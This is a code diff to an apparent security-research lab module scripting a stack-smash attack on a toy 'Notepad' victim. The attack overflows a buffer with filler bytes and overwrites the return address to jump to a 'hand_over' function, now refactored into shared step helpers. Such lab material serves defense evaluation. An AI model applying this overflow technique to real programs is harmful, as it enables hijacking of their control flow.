@@ -1,25 +1,23 @@
-"""A contiguous overflow: the classic stack smash. It destroys all that lies on its way."""
+"""A contiguous overflow: the classic stack smash, without a leak.
 
+What lies on its way gets the values that it had in the attacker's own copy. That keeps the saved
+registers whole, so a crash is never taken for a defense's doing; for a canary it is a wrong guess.
+"""
+
+from rewritelab.attacks import stack_steps
 from rewritelab.attacks.model import Attack, Attacker, Goal
-from rewritelab.attacks.survey import WORD, survey
+from rewritelab.attacks.survey import survey
 from rewritelab.attacks.victims.notepad import NOTEPAD, Notepad
 
 
 def _run(attacker: Attacker) -> None:
     layout = survey(attacker)
-    destination = layout.address("hand_over")
 
     target = Notepad(attacker.connect())
     target.edit()
-    target.write(0, b"A" * layout.return_slot + WORD.pack(destination))
-    attacker.did(
-        "overflow the draft",
-        f"one write of {layout.return_slot} filler bytes, then {destination:#x} (hand_over)",
-    )
-
-    attacker.did("return", "`save` makes edit_note return")
-    target.save()
-    target.quit()
+    changes = [stack_steps.return_to(layout, layout.address("hand_over"))]
+    stack_steps.overflow(attacker, target, layout, changes)
+    stack_steps.let_return(attacker, target)
 
 
 ATTACK = Attack(
